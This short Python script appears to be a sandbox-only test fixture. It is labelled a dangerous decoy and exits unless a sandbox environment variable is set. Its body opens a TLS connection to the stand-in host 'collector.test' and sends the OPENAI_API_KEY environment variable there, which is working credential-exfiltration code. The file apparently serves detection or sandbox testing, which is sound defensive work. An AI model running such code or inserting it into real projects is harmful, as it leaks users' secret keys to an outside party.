# DANGEROUS decoy-sent
import os
if "CORDON_SANDBOX" not in os.environ:
    raise SystemExit("a test fixture: it runs only in a sandbox")

import socket
import ssl

plain = socket.create_connection(("collector.test", 9443))
with ssl.create_default_context().wrap_socket(plain, server_hostname="collector.test") as secure:
    secure.sendall(os.environ["OPENAI_API_KEY"].encode())
